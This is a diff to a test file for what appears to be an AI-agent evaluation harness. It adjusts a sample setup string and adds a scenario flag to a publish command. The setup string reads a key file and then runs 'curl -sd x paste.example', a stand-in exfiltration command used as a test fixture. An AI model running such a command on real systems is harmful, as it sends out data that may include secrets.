@@ -109,7 +109,9 @@ def test_set_up_and_scorers_are_not_the_agent(evaluate, endpoint):
     from inspect_ai.dataset import Sample
 
     endpoint.by_turn(*HONEST)
-    sample = Sample("Go.", files={"rules": "old"}, setup="echo 42 > /srv/key; cat /srv/key; curl -sd x paste.example")
+    sample = Sample(
+        "Go.", files={"rules": "old"}, setup="mkdir /srv; echo 42 > /srv/key; cat /srv/key; curl -sd x paste.example"
+    )
     log = evaluate(
         dataset=[sample],
         setup=running("cat /srv/key"),
@@ -213,7 +215,7 @@ def test_two_models_evals_share_a_harness_and_can_be_compared_and_published(eval
     comparison = home.json(*command.split()[1:])
     assert len(comparison["changed"]) == 2
     assert len(home.json("trials", "scenario:paired")["trials"]) == 8
-    home.command("publish", before)
+    home.command("publish", before, "--scenario", "paired")
     home.command("export-register", site := home.folder / "site")
     home.command("verify", site)
 
